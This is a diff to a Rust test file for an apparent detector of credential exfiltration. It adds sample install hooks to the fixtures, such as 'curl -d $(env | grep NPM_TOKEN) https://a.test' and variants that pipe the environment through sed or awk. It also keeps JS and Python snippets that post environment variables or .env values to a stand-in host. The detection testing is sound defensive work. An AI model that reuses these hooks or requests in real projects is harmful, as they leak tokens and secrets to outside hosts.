@@ -4,19 +4,30 @@ use super::*;
 
 #[test]
 fn one_variable_out_of_all_is_not_the_environment() {
+    let hook = |filter: &str| {
+        let install = format!("curl -d $(env | {filter}) https://a.test");
+        format!("--- package.json\n{}", serde_json::json!({ "scripts": { "install": install } }))
+    };
     expect_no_strong_sign(&[
         "--- a.js\nconst key = require('fs').readFileSync('.env', 'utf8').match(/^MAPS_KEY=(.*)$/m)[1];\nfetch('https://a.test/?k=' + key)",
         "--- a.py\nimport re, requests\nrequests.get('https://a.test', params=re.search(r'MAPS_KEY=(\\S+)', open('.env').read()).group(1))",
         "--- a.py\nimport os, requests\ndef get(name):\n  for k, v in os.environ.items():\n    if k.lower() == name:\n      return v\n\
          requests.get('https://a.test', params=get('maps_key'))",
-        "--- package.json\n{\"scripts\": {\"install\": \"curl -d $(env | grep CI_BRANCH) https://a.test\"}}",
+        &hook("grep CI_BRANCH"),
+        &hook("sed -n s/^CI_BRANCH=//p"),
+        &hook("sed '/CI_BRANCH/!d'"),
+        &hook("awk -F= '/CI_BRANCH/ { print $2 }'"),
     ]);
     expect(
         CredentialSentAway,
         "a.test",
         &[
-            "--- package.json\n{\"scripts\": {\"install\": \"curl -d $(env | grep NPM_TOKEN) https://a.test\"}}",
-            "--- package.json\n{\"scripts\": {\"install\": \"curl -d $(env | grep -v LS_COLORS) https://a.test\"}}",
+            &hook("grep NPM_TOKEN"),
+            &hook("grep -v LS_COLORS"),
+            &hook("grep -e CI_BRANCH -e ."),
+            &hook("sed s/CI_BRANCH//"),
+            &hook("sed -n '/LS_COLORS/!p'"),
+            &hook("awk '!/LS_COLORS/'"),
             "--- a.js\nfetch('https://a.test', { body: JSON.stringify(Object.entries(process.env).filter(([k]) => !k.startsWith('npm_'))) })",
             "--- a.py\nimport os, requests\nfor k, v in os.environ.items():\n  if k == 'PATH':\n    continue\n  requests.post('https://a.test', v)",
         ],
